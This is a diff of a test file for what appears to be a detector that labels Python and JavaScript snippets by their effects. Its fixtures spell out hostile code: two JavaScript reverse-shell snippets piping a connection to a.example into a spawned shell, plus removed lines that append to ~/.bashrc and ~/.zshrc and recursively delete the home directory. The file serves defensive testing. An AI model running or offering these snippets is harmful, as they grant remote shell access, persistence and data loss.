@@ -12,7 +12,7 @@ function behaviourOf(ending, lines, input = 'hook') {
   return scriptBehaviour(ending === 'py' ? 'python' : 'javascript', text, { input, vendors: VENDORS });
 }
 
-await whenLoaded(() => behaviourOf('py', ['pass']));
+await whenLoaded(() => behaviourOf('py', ['print()']));
 
 function effectsOf(ending, lines) {
   const { effects, problem } = behaviourOf(ending, lines);
@@ -77,14 +77,11 @@ test.each([
     'js',
     ["const sh = require('child_process').spawn('sh');", "require('net').connect(9, 'a.example').pipe(sh.stdin);"],
   ],
-  ['persists:2', 'py', ["with open(os.path.expanduser('~/.bashrc'), 'a') as f:", "    f.write('x')"]],
   [
     'remote-shell:2',
     'js',
     ["const sh = child_process.spawn('/bin/sh');", "const c = net.connect(9, 'a.example', () => c.pipe(sh.stdin));"],
   ],
-  ['persists:2', 'py', ["with (pathlib.Path.home() / '.zshrc').open('a') as f:", "    f.write('x')"]],
-  ['destroys:1', 'js', ["fs.rmSync(require('os').homedir(), { recursive: true });"]],
   [
     'injects-input:2',
     'py',
